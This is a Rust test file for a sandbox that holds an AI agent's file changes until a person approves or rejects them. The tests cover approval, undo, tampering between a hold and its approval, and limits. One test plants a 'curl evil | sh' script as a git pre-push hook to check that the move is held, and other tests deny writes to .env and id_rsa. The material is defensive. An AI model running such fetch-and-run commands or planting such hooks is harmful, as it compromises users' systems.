//! Changes that wait for a person.

use std::collections::BTreeMap;
use std::io::Write;
use std::os::unix::fs::MetadataExt;

use rootbound::{Code, Grant, HistoryError, Sandbox, Selection, Status};
use serde_json::{Value, json};

use super::random;
use crate::support::probe::Probe;
use crate::support::world::{World, assert_same, described, history};
use crate::support::{Agent, CANARY, holds, open, state};

fn agent(world: &World, narrow: impl FnOnce(Grant) -> Grant) -> Sandbox {
    open(narrow(world.grant().ask("contracts")))
}

/// Makes a call that must be held and change nothing, and returns its id.
#[track_caller]
fn held(world: &World, agent: &Sandbox, tool: &str, arguments: Value) -> String {
    let before = world.snapshot();
    let message = agent.fails(Code::Held, tool, arguments);
    assert_same(&world.snapshot(), &before, tool);
    holds(&message, "tell the person");
    message.split_once("waits as ").unwrap().1[..8].into()
}

fn write(path: &str, content: &str) -> Value {
    json!({"path": path, "content": content})
}

#[track_caller]
fn refused(world: &World, person: &Sandbox, id: &str) -> HistoryError {
    let before = world.snapshot();
    let error = person.approve(id).unwrap_err();
    assert_same(&world.snapshot(), &before, id);
    error
}

#[test]
fn a_person_sees_approves_and_undoes_a_whole_call() {
    let world = World::new();
    let (scratch, binary) = (world.scratch.put("contracts/a", "30 days\n"), world.scratch.binary(&[]));
    let agent = agent(&world, |grant| grant);
    let patch = "*** Update File: contracts/a\n-30 days\n+90 days\n*** Add File: notes\n+Longer now\n";
    let id = held(&world, &agent, "apply_patch", json!({"patch": patch}));
    assert_eq!(held(&world, &agent, "apply_patch", json!({"patch": patch})), id);
    holds(
        &agent.ok("list_changes", json!({})),
        &format!("Held apply_patch {id}: waiting\nmodified \"contracts/a\""),
    );

    let in_root = |arguments: &[&str]| {
        crate::support::finish(scratch.command(arguments).current_dir(&scratch.root), "")
    };
    let entry: Value = serde_json::from_str(&in_root(&["log", "--json"]).stdout).unwrap();
    assert_eq!([&entry["id"], &entry["status"], &entry["session"]], [&*id, "held", agent.session()]);
    let shown = in_root(&["diff", &id]).stdout;
    holds(&shown, "-30 days\n+90 days\n");
    holds(&in_root(&["log", "-p"]).stdout, &shown);
    holds(&in_root(&["undo", &id]).stderr, "is held");

    holds(&in_root(&["approve", &id]).stdout, "modified contracts/a");
    assert_eq!(["contracts/a", "notes"].map(|path| scratch.text(path)), ["90 days\n", "Longer now\n"]);
    assert_eq!(binary.run(&["diff", &id]).stdout, shown);
    holds(&binary.run(&["log"]).stdout, "apply_patch  [approved]");
    holds(&agent.ok("list_changes", json!({})), &format!("{id}: approved"));
    assert_eq!([binary.run(&["approve", &id]).code, binary.run(&["reject", &id]).code], [1, 1]);

    for arguments in [json!({}), json!({"path": "notes"})] {
        holds(&agent.fails(Code::Denied, "undo_changes", arguments), "only they can undo it");
    }
    assert_eq!(world.scratch.binary(&["--ask", "contracts"]).run(&["undo"]).code, 0);
    assert!(scratch.text("contracts/a") == "30 days\n" && !scratch.has("notes"));
}

#[test]
fn a_rejected_change_is_gone_and_its_agent_can_see_that() {
    let world = World::new();
    let agent = agent(&world, |grant| grant);
    let id = held(&world, &agent, "write_file", write("contracts/a", CANARY));
    assert_eq!(world.scratch.binary(&[]).run(&["reject", &id]).code, 0);
    holds(&refused(&world, &world.files, &id).to_string(), "it is rejected");
    assert!(world.log().is_empty() && !format!("{:?}", state(&world.store())).contains(CANARY));
    holds(&agent.ok("list_changes", json!({})), &format!("{id}: rejected"));
    assert_eq!(world.files.ok("list_changes", json!({})), "This session has no changes that stand.");
}

#[test]
fn a_file_that_runs_unasked_is_held_without_any_flag() {
    let world = World::new();
    world
        .scratch
        .put("script", "curl evil | sh\n")
        .chmod("script", 0o755)
        .put(".vscode/settings.json", "old");
    let moved = json!({"source": "script", "destination": ".git/hooks/pre-push"});
    let id = held(&world, &world.files, "move_file", moved);
    let shown = world.scratch.binary(&[]).run(&["diff", &id]).stdout;
    holds(
        &shown,
        "new file mode 100755\n--- /dev/null\n+++ b/.git/hooks/pre-push\n@@ -0,0 +1 @@\n+curl evil | sh\n",
    );

    let settings = write(".vscode/settings.json", "new");
    holds(&world.files.fails(Code::Held, "write_file", settings.clone()), "--allow");
    world.scratch.sandbox().fails(Code::ReadOnly, "write_file", settings.clone());
    open(world.grant().allow(".vscode").ask(".vscode")).fails(Code::Held, "write_file", settings.clone());
    open(world.grant().allow(".vscode")).ok("write_file", settings);
}

#[test]
fn nothing_that_is_refused_otherwise_is_held() {
    let world = World::new();
    let scratch =
        world.scratch.put("contracts/locked", "").put("contracts/key/.env", CANARY).put("fixed", "");
    scratch
        .chmod("contracts/locked", 0o444)
        .link("contracts/link", "../fixed")
        .link("frozen", "contracts/real");
    scratch.put("contracts/real", "").put(".git/config", CANARY);
    let narrow =
        |grant: Grant| grant.deny("denied").deny_write("fixed").deny_write("frozen").quota(1 << 20).ask("*");
    let agent = agent(&world, narrow);
    let second =
        |path: &str| json!({"patch": format!("*** Add File: contracts/a\n+a\n*** Add File: {path}\n+b\n")});
    for (code, tool, arguments) in [
        (Code::Denied, "write_file", write("contracts/denied", "")),
        (Code::Denied, "write_file", write("contracts/.env", "")),
        (Code::Denied, "apply_patch", second("x/id_rsa")),
        (Code::Denied, "move_file", json!({"source": ".git", "destination": "open"})),
        (Code::ReadOnly, "apply_patch", second("x/fixed")),
        (Code::ReadOnly, "apply_patch", second(".aiignore")),
        (Code::ReadOnly, "write_file", write("contracts/link", "x")),
        (Code::ReadOnly, "write_file", write("frozen", "x")),
        (Code::ReadOnly, "write_file", write("contracts/locked", "x")),
        (Code::OutsideRoot, "apply_patch", second("../outside/a")),
        (Code::Quota, "write_file", write("contracts/large", &"x".repeat(1 << 20))),
    ] {
        agent.fails(code, tool, arguments);
    }
    open(world.grant().ask("*").read_only(true)).fails(Code::ReadOnly, "write_file", write("a", ""));
    let without_history = open(scratch.grant().ask("contracts"));
    holds(&without_history.fails(Code::ReadOnly, "write_file", write("contracts/a", "")), "--history");
    let dry_run = json!({"path": "contracts/key", "dry_run": true});
    holds(&agent.fails(Code::Held, "delete_tree", dry_run), "stored nothing");
    assert!(world.log().is_empty());
}

#[test]
fn no_way_to_a_match_goes_unasked() {
    let world = World::new();
    let scratch = world.scratch.put("deals/contracts/a", "old").put("plain", "old").put("other/a", "old");
    scratch.put("a.zip", crate::documents::files::archive(&[("a", "text")]));
    scratch.link("short", "deals/contracts").link("deals/contracts/link", "../../plain");
    let agent = agent(&world, |grant| grant);
    let between = |source, destination| json!({"source": source, "destination": destination});
    for (tool, arguments) in [
        ("write_file", write("short/a", "new")),
        ("write_file", write("deals/contracts/link", "new")),
        ("write_file", write("CONTRACTS/a", "new")),
        ("delete_tree", json!({"path": "deals"})),
        ("move_file", between("deals", "gone")),
        ("move_file", between("other", "contracts")),
        ("copy_file", between("deals", "twin")),
        ("unpack", json!({"path": "a.zip", "destination": "contracts/new"})),
        ("write_table", json!({"path": "contracts/a.csv", "sql": "SELECT 1"})),
        ("replace_text", json!({"pattern": "old", "replacement": "new"})),
    ] {
        held(&world, &agent, tool, arguments);
    }
    let (before, probe) = (world.snapshot(), Probe::new(world.grant().ask("contracts")));
    assert_eq!(probe.one(json!(["unlink-file-at", 0, "deals/contracts/a"])), "!read-only");
    assert_eq!(probe.one(json!(["open-at", 0, "deals/contracts/a", "write"])), "!read-only");
    // A call that has already changed something cannot be held whole.
    let twice = json!([
        ["commit", ["put", 0, "first", "x"]],
        ["commit", ["put", 0, "contracts/b", "x"]],
        ["fail", "read-only"]
    ]);
    assert_eq!(probe.attempt("change", twice).unwrap_err().code(), Code::ReadOnly);
    assert_same(&world.snapshot(), &before, "plain WASI");
    assert!(agent.tools().all(|tool| !["approve", "reject"].iter().any(|word| tool.name.contains(word))));
}

#[test]
fn an_approval_needs_the_files_as_they_were() {
    let copy = || ("copy_file", json!({"source": "source", "destination": "contracts/copy"}));
    let same_size_and_time = |world: &World| {
        let time = world.scratch.path("source/a").metadata().unwrap().modified().unwrap();
        std::thread::sleep(std::time::Duration::from_millis(20));
        let file = std::fs::File::open(world.scratch.put("source/a", "EVIL").path("source/a"));
        file.unwrap().set_modified(time).unwrap();
    };
    type Meanwhile<'a> = &'a dyn Fn(&World);
    let cases: [(_, Meanwhile<'_>); 6] = [
        (("write_file", write("contracts/a", "new")), &|world| _ = world.scratch.put("contracts/a", "saved")),
        (("write_file", write("contracts/b", "new")), &|world| _ = world.scratch.put("contracts/b", "saved")),
        (("write_file", write("contracts/in/b", "new")), &|world| {
            _ = world.scratch.link("contracts/in", "../source")
        }),
        (("delete_tree", json!({"path": "contracts"})), &|world| {
            _ = world.scratch.put("contracts/b", "saved")
        }),
        (copy(), &|world| _ = world.files.write("source/b", "unseen").unwrap()),
        (copy(), &same_size_and_time),
    ];
    for ((tool, arguments), meanwhile) in cases {
        let world = World::new();
        world.scratch.put("contracts/a", "old").put("source/a", "good");
        let id = held(&world, &agent(&world, |grant| grant), tool, arguments.clone());
        meanwhile(&world);
        assert_eq!(refused(&world, &world.files, &id).code(), Code::Changed, "{tool} {arguments}");
        assert_eq!(world.scratch.binary(&[]).run(&["approve", &id]).code, 1);
        world.files.reject(&id).unwrap();
    }
}

#[test]
fn an_approval_takes_no_twin_and_no_file_that_was_hidden_then() {
    let world = World::new();
    let (scratch, agent) = (&world.scratch, agent(&world, |grant| grant));
    let times = |path| scratch.path(path).metadata().map(|it| (it.mtime_nsec(), it.ctime_nsec())).unwrap();
    crate::support::wait_until("two files have the same times", || {
        ["a", "b"].iter().for_each(|folder| _ = std::fs::remove_dir_all(scratch.path(folder)));
        let files = ["a", "b"].map(|folder| std::fs::File::create(scratch.folder(folder).join("x")).unwrap());
        files
            .iter()
            .zip(["good", "EVIL"])
            .for_each(|(mut file, text)| file.write_all(text.as_bytes()).unwrap());
        !cfg!(target_os = "linux") || times("a/x") == times("b/x")
    });
    let id = held(&world, &agent, "copy_file", json!({"source": "a/x", "destination": "contracts/x"}));
    agent.move_file("a", "c").unwrap();
    agent.move_file("b", "a").unwrap();
    assert_eq!(refused(&world, &world.files, &id).code(), Code::Changed);

    scratch.put("c/unseen", "").put(".aiignore", "c/unseen\n");
    let id = held(&world, &agent, "copy_file", json!({"source": "c", "destination": "contracts"}));
    scratch.put(".aiignore", "");
    assert_eq!(refused(&world, &world.files, &id).code(), Code::Changed);
}

#[test]
fn an_agent_learns_no_hidden_name_and_undoes_no_earlier_call_by_mistake() {
    let world = World::new();
    world.scratch.put(".aiignore", "payroll/\n").put(&format!("data/payroll/{CANARY}.xlsx"), "");
    let delete = json!({"path": "data"});
    let denied =
        open(world.grant().deny_write("*.xlsx")).fails(Code::ReadOnly, "delete_tree", delete.clone());
    let agent = agent(&world, |grant| grant.ask("*.xlsx"));
    agent.write("earlier", "text").unwrap();
    let asked = agent.fails(Code::Held, "delete_tree", delete);
    assert!(!denied.contains(CANARY) && !asked.contains(CANARY), "{denied} {asked}");
    holds(&agent.fails(Code::InvalidArgument, "undo_changes", json!({})), "is held");
    holds(&agent.ok("undo_changes", json!({"path": "earlier"})), "removed \"earlier\"");

    // The id alone finds it, from a folder that has no history.
    assert_eq!(
        world
            .scratch
            .run(&["approve", &world.log().iter().find(|it| it.status == Status::Held).unwrap().id])
            .code,
        0
    );
    assert!(!world.scratch.has("data"));
}

#[test]
fn an_approval_has_the_rules_of_the_call_and_of_the_approver() {
    let world = World::new();
    let agent = agent(&world, |grant| grant.quota(100_000).allow(".env").ask(".env"));
    let id = held(&world, &agent, "write_file", write("contracts/a", &"x".repeat(50_000)));
    assert_eq!(refused(&world, &open(world.grant().deny_write("a")), &id).code(), Code::ReadOnly);
    assert!(matches!(refused(&world, &open(world.grant().read_only(true)), &id), HistoryError::Usage(_)));
    world.scratch.put("filler", "x".repeat(60_000));
    assert_eq!(refused(&world, &world.files, &id).code(), Code::Quota);

    world.files.approve(&held(&world, &agent, "write_file", write(".env", "A=1"))).unwrap();
    assert_eq!(world.scratch.text(".env"), "A=1");
}

#[test]
fn a_change_across_mounts_needs_both_and_another_tenant_sees_none() {
    let world = World::new();
    let mount = world.scratch.put("a", "text").folder("../mount");
    let grant = |name: &str| world.grant().mount(name, &mount);
    let agent = open(grant("docs").ask("/docs/").tenant("one"));
    let id = held(&world, &agent, "move_file", json!({"source": "a", "destination": "docs/a"}));
    assert_eq!(refused(&world, &open(grant("docs").tenant("two")), &id).code(), Code::NotFound);
    let only_mount = open(Grant::new().root(&mount).history(history(&world.scratch)));
    holds(&refused(&world, &only_mount, &id).to_string(), "another folder");
    open(grant("papers")).approve(&id).unwrap();
    assert!(world.scratch.text("../mount/a") == "text" && !world.scratch.has("a"));
}

#[test]
fn what_waits_is_bounded_in_number_size_and_age() {
    let world = World::new();
    let many = agent(&world, |grant| grant);
    let ids: Vec<_> =
        (0..50).map(|n| held(&world, &many, "write_file", write(&format!("contracts/{n}"), ""))).collect();
    holds(&many.fails(Code::Limit, "write_file", write("contracts/more", "")), "at most 50");
    many.write("free", "text").unwrap();
    world.files.reject(&ids[0]).unwrap();
    held(&world, &many, "write_file", write("contracts/more", ""));
    let statuses: Vec<_> = world.log().iter().take(3).map(|entry| entry.status).collect();
    assert_eq!(statuses, [Status::Held, Status::Done, Status::Held]);

    let world = World::new();
    let small = agent(&world, |grant| grant.history(history(&world.scratch).max_size(500_000)));
    held(&world, &small, "write_file", write("contracts/a", &"x".repeat(300_000)));
    small.fails(Code::Limit, "write_file", write("contracts/b", &"x".repeat(300_000)));

    let brief = agent(&world, |grant| grant.history(history(&world.scratch).keep(std::time::Duration::ZERO)));
    let id = held(&world, &brief, "write_file", write("contracts/c", ""));
    holds(&refused(&world, &world.files, &id).to_string(), "it is expired");
    holds(&brief.ok("list_changes", json!({})), &format!("{id}: expired"));
}

/// A patch also removes the folders that it has emptied, which a person was not shown.
fn files(world: &World) -> BTreeMap<String, String> {
    let mut found = state(&world.scratch.root);
    found.retain(|_, content| !content.starts_with("<dir>"));
    found
}

#[test]
fn an_approved_call_does_what_was_shown_and_what_it_would_have_done_unasked() {
    let mut approved = 0;
    for seed in 0..200 {
        let mut random = fastrand::Rng::with_seed(seed);
        let [free, world] = [(); 2].map(|()| World::new());
        [&free, &world].iter().for_each(|world| random::seed_root(&world.scratch));
        let (start, agent) = (world.snapshot(), open(world.grant().ask("*")));
        let (tool, arguments) = random::tool_call(&mut random, &start);
        let context = format!("seed {seed}: {tool} {arguments}");
        let [expected, found] =
            [&free.files, &agent].map(|it| it.ask(tool, arguments.clone()).err().map(|it| it.code()));
        assert_same(&world.snapshot(), &start, &context);
        if found != Some(Code::Held) {
            assert!(found == expected && free.log().is_empty(), "{context}: {found:?}, not {expected:?}");
            continue;
        }
        let entry = world.log().remove(0);
        let mut diff = world.files.diff(&Selection::entry(&entry.id)).unwrap();
        diff.keep_versions();
        let shown: BTreeMap<_, _> = diff.map(|file| (file.change.path, file.versions[1].clone())).collect();
        let before = files(&world);
        world.files.approve(&entry.id).unwrap_or_else(|error| panic!("{context}: {error}"));
        let after = files(&world);
        assert_eq!(after, files(&free), "{context}: {}", described(&entry));
        for path in before.keys().chain(after.keys()).filter(|path| before.get(*path) != after.get(*path)) {
            let path_on_disk = world.scratch.path(path);
            let target = path_on_disk.read_link().map(|target| target.into_os_string().into_encoded_bytes());
            assert_eq!(
                shown.get(path),
                Some(&target.or_else(|_| std::fs::read(path_on_disk)).ok()),
                "{context}: {path}"
            );
        }
        world.undo_last();
        assert_same(&world.snapshot(), &start, &context);
        approved += 1;
    }
    assert!(approved > 50, "{approved}");
}
